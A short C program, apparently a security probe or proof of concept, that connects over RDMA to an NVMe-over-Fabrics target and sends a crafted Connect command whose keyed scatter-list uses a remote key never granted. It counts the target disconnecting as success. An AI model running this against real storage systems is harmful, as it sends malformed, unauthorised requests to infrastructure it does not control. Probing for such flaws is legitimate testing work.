/* Has the NVMe target at ADDRESS fetch a command's data with a key that was never given out. */
#include <rdma/rdma_verbs.h>

enum { FABRICS_COMMAND = 0x7f, USES_SCATTER_LIST = 0x40, CONNECT = 1, KEYED_BLOCK = 0x40 };

int main(int argc, char **argv)
{
    /* At byte 24: an address, a length of 1,024 in three bytes, the key, and the kind of list. */
    static uint8_t command[64] = {FABRICS_COMMAND, USES_SCATTER_LIST, [4] = CONNECT,
                                  [33] = 4,        [36] = 0x77,       [39] = KEYED_BLOCK};
    /* The format, the queue's number, and the sizes of its two halves. */
    const uint16_t admin_queue[16] = {0, 0, 32, 31};
    struct rdma_conn_param connection = {.private_data = admin_queue,
                                         .private_data_len = sizeof(admin_queue),
                                         .responder_resources = 1};
    struct ibv_qp_init_attr queue = {.cap = {1, 1, 1, 1, sizeof(command)}};
    struct rdma_addrinfo hints = {.ai_port_space = RDMA_PS_TCP}, *target;
    struct rdma_cm_id *id;
    struct rdma_cm_event *event;
    return argc < 2 || rdma_getaddrinfo(argv[1], "4420", &hints, &target) ||
           rdma_create_ep(&id, target, NULL, &queue) || rdma_connect(id, &connection) ||
           rdma_post_send(id, NULL, command, sizeof(command), NULL, IBV_SEND_INLINE) ||
           rdma_get_cm_event(id->channel, &event) || event->event != RDMA_CM_EVENT_DISCONNECTED;
}
